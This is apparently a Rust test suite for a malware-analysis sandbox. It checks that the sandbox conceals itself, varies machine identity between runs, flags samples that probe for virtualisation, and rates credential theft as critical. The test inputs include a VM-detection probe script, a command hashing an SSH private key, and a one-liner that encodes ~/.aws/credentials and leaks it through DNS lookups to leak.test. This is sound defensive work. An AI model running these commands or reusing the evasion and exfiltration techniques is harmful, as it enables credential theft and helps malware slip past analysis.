//! Personas, and the detection of sandbox checks.

use crate::harness::*;

#[test]
fn root_finds_no_emulator_and_no_monitor() {
    let script = r#"
        systemd-detect-virt; virt-what
        {
            dmesg; ps axww; mount; env; lspci -v; ip link; ls -R /sys/bus/{pci,acpi,platform}/devices /sys/module
            cat /proc/{cpuinfo,modules,interrupts,bus/input/devices} /sys/class/dmi/id/* /sys/block/sda/device/{model,vpd_pg80}
            cat /sys/firmware/acpi/tables/*
        } > /tmp/seen 2> /dev/null
        grep -aioE 'qemu|bochs|bxpc|fwcf|hotplug resources|seabios|virtio|vivarium|storaged|write_user|hypervisor' /tmp/seen
        lspci | grep -c Ethernet
        ps -o comm= -p $PPID
        awk '/MemTotal/ { print ($2 > 3000000) }' /proc/meminfo
        "#;
    assert_eq!(analyze("a.sh", script, &["--as", "root"]).run()["stdout"], "none\n1\nbash\n1\n");
}

#[test]
fn each_run_is_another_machine_and_a_seed_repeats_one() {
    let script =
        "hostname; cat /etc/machine-id /sys/class/net/eth0/address; hostname -I; md5sum < ~/.ssh/id_ed25519; sudo true";
    let (first, second) = (analyze("a.sh", script, &[]), analyze("a.sh", script, &[]));
    assert_eq!(first.output().lines().zip(second.output().lines()).filter(|(one, other)| one != other).count(), 5);
    assert_eq!(
        (first.output().lines().next(), &first.run()["stderr"]),
        (first.run()["host_name"].as_str(), &"".into())
    );
    let (persona, seed) = (first.run()["persona"].as_str().unwrap(), first.run()["seed"].to_string());
    assert_eq!(analyze("a.sh", script, &["--persona", persona, "--seed", &seed]).output(), first.output());
}

#[test]
fn a_sample_that_probes_is_run_again_and_is_not_clean_whatever_it_does_next() {
    let analysis = analyze(
        "a.sh",
        "grep -qi vmware /sys/class/dmi/id/sys_vendor; [ -e /.dockerenv ]; seq 20; date > /tmp/log",
        &[],
    );
    analysis.assert_gap("evaded", "signs of a sandbox");
    let runs = list(&analysis.report["runs"]);
    assert!(runs.len() == 2 && runs[0]["seed"] != runs[1]["seed"], "{runs:#?}");

    let ordinary = analyze(
        "a.py",
        "import os, platform, socket\nprint(os.cpu_count(), socket.gethostname(), platform.uname())",
        &[],
    );
    assert_eq!((&ordinary.report["verdict"], list(&ordinary.report["runs"]).len()), (&"clean".into(), 1));
}

#[test]
fn a_decoy_that_leaves_in_dns_names_is_critical() {
    let script =
        "base32 -w 24 ~/.aws/credentials | tr -d = | while read -r part; do getent hosts $part.leak.test; done";
    let analysis = analyze("a.sh", script, &[]);
    assert_eq!(find(&analysis.report["findings"], "rule", "decoy-sent")["severity"], "critical");
    assert!(analysis.rules().contains(&"decoy-read"));
}
